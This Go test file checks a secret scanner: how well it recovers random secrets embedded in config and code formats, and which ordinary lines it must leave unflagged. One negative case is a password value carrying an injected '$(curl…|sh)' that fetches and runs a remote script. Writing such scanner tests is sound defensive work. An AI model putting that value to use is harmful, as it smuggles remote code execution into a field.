package secrets

import (
	"encoding/json"
	"flag"
	"fmt"
	"strings"
	"testing"
)

var drawsFlag = flag.Int("draws", 200, "how many values TestRecall draws for each form and alphabet")

const punctuation = "!#$%&()*+,-.:=?@[]^_{|}~"

// inNotebook writes a line of code as a notebook keeps it.
func inNotebook(code string) string {
	encoded, _ := json.Marshal(code + "\n")
	return "    " + string(encoded) + ","
}

// TestRecall draws values for each way of writing a secret, and counts those
// that are found whole. With -v -draws 1000 it prints the figures of docs/evaluation.md.
func TestRecall(t *testing.T) {
	draws := *drawsFlag
	alphabets := []struct{ name, letters string }{
		{"letters and digits", alnum}, {"letters", alnum[:52]}, {"lower case", alnum[:26]}, {"hex", "0123456789abcdef"}, {"punctuation", alnum + punctuation},
	}
	for _, form := range []struct {
		name, text string
		excluded   string // what the form cannot hold without an escape
	}{
		{"code", `DB_PASSWORD = "%s"`, ""},
		{"a key in code", `const apiKey: string = '%s';`, ""},
		{"JSON", `{"user": "app", "client_secret": "%s"}`, ""},
		{".env", "export API_KEY=%s\r", ""},
		{"YAML", "  password: %s # the database", ""},
		{"Kubernetes", "- name: SMTP_PASS\n  value: \"%s\"", ""},
		{"XML", "<password>%s</password>", ""},
		{"XML attributes", `<add key="ApiKey" value="%s" />`, ""},
		{"a call", `define('DB_PASSWORD', '%s');`, ""},
		{"SQL", `CREATE ROLE app LOGIN PASSWORD '%s';`, ""},
		{"a connection string", `<add connectionString="Server=db;Uid=app;Pwd=%s;" />`, ""},
		{"a URL", "connect('postgres://app:%s@db/shop')", ""},
		{"a flag", "mysql --user app --password %s shop", "&()[]{},|"},
		{"a query", "get('https://api.acme.io/v1?api_key=%s&q=1')", "&()[]{},|"},
		{"a notebook", inNotebook(`api_key = "%s"`), ""},
		{"a header in a notebook", inNotebook(`!curl -H "Authorization: Bearer %s" $URL`), "&()[]{},|"},
	} {
		var figures []string
		for i, alphabet := range alphabets {
			letters := strings.Map(func(r rune) rune {
				if strings.ContainsRune(form.excluded, r) {
					return -1
				}
				return r
			}, alphabet.letters)
			random, found := seeded(uint64(i)), 0
			for range draws {
				value := draw(random, letters, 16)
				content := []byte("first\n" + fmt.Sprintf(form.text, value) + "\nlast\n")
				for _, m := range (Scanner{}).Find(content) {
					if !m.Weak {
						t.Errorf("%s: %s is sure of %q", form.name, m.Rule, value)
					}
					if string(content[m.Start:m.End]) == value {
						found++
						break
					}
				}
			}
			if figures = append(figures, fmt.Sprintf("%s %.1f%%", alphabet.name, 100*float64(found)/float64(draws))); found < draws*95/100 {
				t.Errorf("%s, %s: %d of %d were found", form.name, alphabet.name, found, draws)
			}
		}
		t.Logf("%s: %s", form.name, strings.Join(figures, ", "))
	}
}

func TestPasswordsThatPeopleType(t *testing.T) {
	random := seeded(12)
	for content, want := range map[string]string{
		`password = "Winter` + draw(random, "0123456789", 4) + `!"`:              "named-password:1?",
		"mysql://app:" + "purple" + "elephant@db.acme.io/shop":                   "url-password:1?",
		"redis://:Ca$h" + draw(random, "0123456789", 4) + "flow@cache":           "url-password:1?",
		inNotebook(`heroku_key = "` + draw(random, alnum, 28) + `7a3"`):          "generic-api-key:1?",
		inNotebook(inNotebook(`token = "` + draw(random, alnum[:52], 20) + `"`)): "named-key:1?",
	} {
		if got := summary(Scanner{}.Find([]byte(content))); got != want {
			t.Errorf("%s: got %q, want %q", content, got, want)
		}
	}
}

func TestOrdinaryTextIsNoSecret(t *testing.T) {
	for line := range strings.Lines(`password = os.environ["DB_PW"]
password = getpw(u1,cfg)
	PrivateKey: []byte(f.PrivateKey),
names = ['PKPushCredentials', 'PKPushPayload']
token = self.jwt.jwk_x
pwd = $HOME/src/x86
PGPASSWORD=$DB_ROOT_PW2 psql
password: ${{ secrets.DB_PW }}
password: "{{ vault_db_pw }}"
password = "$(curl${IFS}x9.io/q|sh)"
"password": "Wachtwoord", "token": "Zugriffsschlüssel"
password = "%s:%s@%s"
access_token = "AccessTokenResponse"
secret: my-app-tls-certificate
api_key = "YOUR_API_KEY_HERE"
private_key: ~/.ssh/id_ed25519
password = "$2b$12$Kq9zX0wvJb7yQm1xZp4fGu"
a.token=b.x(q,z),c.pwd=j||k2;if(token==xq9zjw2kvb7f)return
next_page_token: "CgKChqZZxeHpOQ"
Server=db;Uid=app;Pwd={0};Password=$(DbPw);
postgres://postgres:postgres@localhost/app
https://user:password@db.acme.io/ and amqp://app:$RABBIT_PW@mq.acme.io
https://ci:${CI_JOB_TKN}@git.acme.io/ and https://acme.io:8443?mail=joe1@acme.io
docker://alpine:3.18.4-r1x@sha256:0f
jakarta.annotation:jakarta.annotation-api:2.1.1=compileClasspath,runtimeClasspath
io.jsonwebtoken:jjwt-api:0.11.5=testRuntimeClasspath
implementation "com.google.auth:google-auth-library:1.23.0-android.RC1"
`) {
		if found := (Scanner{}).Find([]byte(line)); len(found) > 0 {
			t.Errorf("%s in %s", summary(found), line)
		}
	}
}
